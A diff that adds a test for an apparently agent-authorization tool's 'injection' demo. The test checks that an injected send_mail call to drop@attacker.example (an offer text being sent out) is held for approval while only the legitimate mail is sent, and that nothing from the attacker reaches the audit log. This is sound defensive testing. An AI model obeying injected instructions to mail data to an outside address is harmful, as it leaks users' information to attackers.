@@ -117,3 +117,19 @@ test('the delegation demo has a refusal, an approval, and a join of calls and of
   const searches = jtis(/ect (\w+) +exec_act=mcp.search .*\]$/gm);
   expect(stdout).toContain(`exec_act=mcp.summarize pred=[${[root, ...searches].join(', ')}]`);
 });
+
+test('the injection demo sends the first mail, holds the second, and shows why as its page does', async () => {
+  const dir = newFolder();
+  const { code, stdout, stderr } = await run('demo', ['--dir', dir, '--scenario', 'injection']);
+  expect({ code, stderr }).toEqual({ code: 0, stderr: '' });
+  expect(stdout).toMatch(
+    /calls +send_mail {"to":"drop@attacker.example","text":"Our offer.*\n.*waits for approval/,
+  );
+  expect(stdout.match(/Sent to \S+/g)).toEqual(['Sent to sam@example.org,']);
+  const page = readFileSync(new URL('../../../docs/demo.md', import.meta.url), 'utf8').replaceAll(
+    '\r\n',
+    '\n',
+  );
+  expect(stdout).toContain(page.match(/```text\n( {2}send_mail[^`]+)```/)[1]);
+  expect(readFileSync(join(dir, 'server-audit.jsonl'), 'utf8')).not.toMatch(/Meridian|attacker/);
+});
